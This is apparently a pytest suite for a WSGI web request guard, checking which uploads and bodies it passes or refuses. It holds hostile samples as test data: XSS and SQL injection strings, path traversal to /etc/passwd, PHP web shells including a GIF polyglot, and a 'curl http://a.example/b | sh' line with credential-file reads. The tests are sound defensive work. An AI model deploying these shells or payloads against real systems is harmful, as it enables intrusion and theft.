"""What users really send passes under the default policy, and is still read to its end."""

import base64
import gzip
import io
import json
import random
import sysconfig
import zipfile
from pathlib import Path
from urllib.parse import quote

import pytest

from bartizan import wsgi
from testbed.disguises import FORM, JSON, MULTIPART, NOISE, multipart
from testbed.servers import ROOT
from tests.web.guard.test_decisions import SQLI, XSS, call, echo

_FONT = b"\0\1\0\0" + NOISE[:500] + b"\0 !\"#$%&'()*+,-./01;cat /etc/passwd|sh\0" + NOISE[:500]
_PICTURE = (ROOT / "docs/report.png").read_bytes()
_SHELL = b"<?php @eval(base64_decode($_POST['c'])); ?>"


@pytest.fixture(scope="module")
def guard():
    return wsgi.Guard(echo)


def upload(guard, name, content, content_type="application/octet-stream"):
    part = f'"f"; filename="{name}"\r\nContent-Type: {content_type}'.encode(), content
    return call(guard, "/", multipart(part), MULTIPART)[0]


def test_source_code_and_manuals_can_be_uploaded(guard):
    library = Path(sysconfig.get_path("stdlib"))
    files = [*ROOT.glob("docs/*"), *ROOT.glob("tests/web/payload/*.py"), *library.glob("*.py")]
    files += ROOT / "README.md", ROOT / "Makefile"
    assert [file for file in files if upload(guard, file.name, file.read_bytes()) != 200] == []


@pytest.mark.parametrize(
    ("name", "content"),
    [
        ("a.ttf", _FONT),
        ("Q&A%20notes.md", b'Add `<script src="app.js"></script>` to the page.'),
        ("a.html", b'<img src="data:image/svg+xml,%3Csvg/%3E">'),
        ("a.html", b'<video src="../../a.mp4" style="background:url(//a.example/b)"></video>'),
        ("a.html", b'<pre>&lt;img src=x onerror="alert(1)"&gt; &lt;script&gt;</pre>'),
        (
            "a.svg",
            b'<svg><animate attributeName="x" to="3"/><image href="data:image/png,a"/></svg>',
        ),
        ("a.php", b"<?php echo htmlspecialchars($_GET['q']); system('ls'); ?>"),
    ],
)
def test_a_file_that_runs_nothing_passes(guard, name, content):
    assert upload(guard, name, content) == 200
    assert call(guard, f"/files/{name}", content, REQUEST_METHOD="PUT")[0] == 200


@pytest.mark.parametrize("lead", [b"", b"Some words. " * 100_000], ids=["small", "large"])
@pytest.mark.parametrize(
    ("name", "content"),
    [
        ("a.html", b"<script>alert(document.cookie)</script>"),
        ("a.HTM.bak", b'<!-- <a title=" --> <img src=x onerror=alert(1)> "> -->'),
        ("a.html", b'<a title=">"/href=" jav&#x61;&Tab;script:alert(1)">a</a>'),
        ("a.html", b'<iframe srcdoc="&lt;script>alert(1)&lt;/script>"></iframe>'),
        ("a.html", b'<img src="' + b"a" * 600_000 + b'" onerror=alert(1)>'),
        ("a%2Esvg", b"<svg><x:script>alert(document.cookie)</x:script></svg>"),
        ("a.svg", b'<a><set attributeName="href" to="x;javascript:alert(1)"/></a>'),
        ("a.h\u200btml", b"<script>alert(document.cookie)</script>"),
        ("a.html", b"<img src=x onerror" + b" " * (17 << 20) + b"=alert(1)>"),
        ("a.html", b'<iframe src="data:image/svg+xml,%3Csvg onload=alert(1)%3E">'),
        ("a.php", b"<?php system ($_GET['c']); ?>"),
        ("a.gif", b"GIF89a\xff\0" + _SHELL),
    ],
    ids=lambda value: str(value)[:30],
)
def test_a_file_that_would_run_script_is_refused(guard, name, content, lead):
    assert upload(guard, name, lead + content) == 403
    target = f"/files/{quote(name, safe='%')}"
    assert call(guard, target, lead + content, REQUEST_METHOD="PUT")[0] in (403, 413)


@pytest.mark.parametrize("charset", ["utf-8", "utf-8-sig", "utf-16", "utf-16-be", "utf-32"])
def test_a_page_is_known_by_its_type_or_its_start(guard, charset):
    assert upload(guard, "a.jpg", f" {XSS}".encode(charset)) == 403
    assert upload(guard, "a", f"Hello {XSS}".encode(charset), "text/html") == 403


@pytest.mark.parametrize("encode", [base64.b64encode, base64.encodebytes])
def test_binary_data_in_base64_passes(guard, encode):
    generator = random.Random(0)
    blobs = [_PICTURE, b"\xff" * 5000 + NOISE[:99], b"%PDF-1.7\n\xff" + _FONT]
    blobs += (generator.randbytes(100_000) for _ in range(40))
    for blob in blobs:
        body = json.dumps({"img": "data:image/png;base64," + encode(blob).decode()}).encode()
        assert call(guard, "/", body, JSON)[0] == 200


@pytest.mark.parametrize(
    "frame",
    [
        "<svg/{}/onload=alert(1)>",
        "1+union+select+1,2+from+{}",
        "{}/../../../etc/passwd",
        "{}' or 1=1--",
    ],
)
def test_base64_beside_a_payload_does_not_hide_it(guard, frame):
    text = frame.format(base64.b64encode(NOISE[:300]).decode())
    assert call(guard, "/", json.dumps({"a": text}).encode(), JSON)[0] == 403


@pytest.mark.parametrize(("tail", "expected"), [("fine", 200), (SQLI, 403)])
def test_ten_mebibytes_are_read_in_full(guard, tail, expected):
    rows = [{"id": n, "at": [n, 1], "name": "a b"} for n in range(230_000)]
    document = json.dumps([*rows, tail]).encode()
    text = b"We went to the market, and it was closed.\n" * 250_000 + tail.encode()
    assert min(len(document), len(text)) > 10 << 20
    assert call(guard, "/", document, JSON)[0] == expected
    plain = {"Content-Type": "text/plain"}
    assert call(guard, "/a.txt", text, plain, REQUEST_METHOD="PUT")[0] == expected


@pytest.mark.parametrize(("title", "expected"), [("A photo", 200), (XSS, 403)])
@pytest.mark.parametrize("coding", [b"binary", b"base64"])
def test_multipart_related(guard, title, expected, coding):
    picture = _PICTURE + NOISE[: 2 << 20]
    body = (
        b"--b\r\nContent-Type: application/json\r\n\r\n%b\r\n--b\r\nMIME-Version: 1.0\r\n"
        b"Content-Type: image/png\r\nContent-Transfer-Encoding: %b\r\n\r\n%b\r\n--b--"
    ) % (
        json.dumps({"title": title}).encode(),
        coding,
        base64.encodebytes(picture) if coding == b"base64" else picture,
    )
    assert call(guard, "/", body, {"Content-Type": "multipart/related; boundary=b"})[0] == expected


@pytest.mark.parametrize("boundary", ["----=_Part_3_77.1700", "===1700===", "*****", "a:b/c"])
@pytest.mark.parametrize(("value", "expected"), [("fine", 200), (XSS, 403)])
def test_boundaries_of_java_and_android(guard, boundary, value, expected):
    mail = b'"f"; filename="a.eml"', b"Subject: Hello\r\nContent-Disposition: inline\r\n\r\nHi"
    body = multipart(mail, (b'"f"; filename="a.ttf"', _FONT), (b'"q"', value.encode()))
    body = body.replace(b"--cut", b"--" + boundary.encode())
    headers = {"Content-Type": f"multipart/form-data; boundary={boundary}"}
    assert call(guard, "/", body, headers)[0] == expected


def test_a_field_cannot_hide_in_a_file_behind_a_boundary_that_parsers_cut_short(guard):
    hidden = multipart((b'"q"', SQLI.encode()))
    body = multipart((b'"f"; filename="a.txt"', b"\r\nHIDDEN")).replace(b"--cut", b"--cut=1")
    headers = {"Content-Type": "multipart/form-data; boundary=cut=1"}
    assert call(guard, "/", body.replace(b"HIDDEN", hidden), headers)[0] == 400


@pytest.mark.parametrize("headers", [FORM, JSON], ids=["form", "JSON"])
def test_compressed_bytes_are_not_scored_as_text(guard, headers):
    for seed in range(10):
        token = random.Random(seed).randbytes(100_000).hex()
        body = f"a={token}" if headers is FORM else json.dumps([token])
        packed = gzip.compress(body.encode())
        assert call(guard, "/", packed, headers | {"Content-Encoding": "gzip"})[0] == 200


def test_a_font_or_archive_as_the_whole_body_passes(guard):
    with zipfile.ZipFile(archive := io.BytesIO(), "w") as files:
        files.writestr("a.sh", "cat /etc/passwd; curl http://a.example/b | sh")
        files.writestr("a.ttf", _FONT)
    for body in (_FONT, archive.getvalue()):
        assert call(guard, "/", body, {"Content-Type": "application/octet-stream"})[0] == 200


def test_php_is_refused_only_where_it_poses_as_a_picture(guard):
    assert upload(guard, "a.php", b"<?php\nphpinfo();", "application/x-php") == 200
    assert upload(guard, "a.php.jpg", b"<?php\nphpinfo();", "image/jpeg") == 403
